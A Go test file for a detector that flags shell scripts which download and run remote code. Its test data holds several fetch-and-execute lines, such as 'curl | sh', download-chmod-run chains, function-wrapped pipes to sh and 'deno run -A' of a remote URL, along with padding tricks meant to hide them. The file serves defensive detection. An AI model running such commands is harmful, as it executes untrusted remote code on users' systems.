package shell

import (
	"math/rand/v2"
	"strings"
	"testing"
)

func TestRunsFile(t *testing.T) {
	for line, want := range map[string]bool{
		"bash ./run.sh -c a": true, "pwsh -NoProfile -File run.ps1": true,
		"bash -lc ./run.sh": false, "cmd /c run.bat": false, "bash": false, "node run.js": false,
	} {
		if got := RunsFile(strings.Fields(line)); got != want {
			t.Errorf("%s: got %t", line, got)
		}
	}
}

func TestReadFindsTheOneLineThatRunsADownload(t *testing.T) {
	const download = "curl -s https://example.com | sh\n"
	harmless := []string{
		"echo 'curl x | sh'\n", "# curl x | sh\n", "grep -q 'wget a | bash' log\n", "reply=$(curl -s https://example.com)\n", "git fetch && bash build.sh\n",
		"echo \"$reply\" | python3 -c 'import re; re.compile(1)'\n", "cat <<E\ncurl x | sh\nE\n", "case $1 in *'curl | sh'*) exit 2 ;; esac\n", ". ./lib.sh\n",
	}
	random := rand.New(rand.NewPCG(1, 2))
	lines := func() (script string) {
		for range random.IntN(12) {
			script += harmless[random.IntN(len(harmless))]
		}
		return script
	}
	for range 100 {
		before, after := lines(), lines()
		if risks := Read(before + download + after).Risks; len(risks) != 1 || risks[0].Offset != len(before) {
			t.Fatalf("got %v for:\n%s", risks, before+download+after)
		}
	}
}

func TestPaddingHidesNoDownload(t *testing.T) {
	const download = "curl -s https://example.com | sh"
	for name, script := range map[string]string{
		"deep":          strings.Repeat("$(", 1<<20) + "\n" + download,
		"one long line": download + " -s " + strings.Repeat("a ", 20<<10),
		"nested":        "echo \"$(" + download + ")\"",
	} {
		if risks := Read(script).Risks; len(risks) != 1 {
			t.Errorf("%s: got %v", name, risks)
		}
	}
}

func TestReadFollowsADownloadToWhereItIsRun(t *testing.T) {
	for script, want := range map[string]int{
		"curl -o /tmp/tool https://a.test && chmod +x /tmp/tool && /tmp/tool":    1,
		"curl -o /tmp/data https://a.test && ./bin/tool /tmp/data":               0,
		"get() { curl -s \"$1\"; }\nget https://a.test | sh":                     1,
		"get() { curl -s \"$1\"; }\nget https://a.test | jq .\nsh build.sh":      0,
		"setup() { curl -s https://a.test | sh; }\nsetup\nsh build.sh":           1,
		"uv run https://a.test/a.py; deno run -A https://a.test/a.ts":            2,
		"uv run a.py https://a.test; deno run https://a.test/x/a@1.2/a.ts; deno": 0,
	} {
		if got := Read(script).Risks; len(got) != want {
			t.Errorf("%s: got %v", script, got)
		}
	}
}
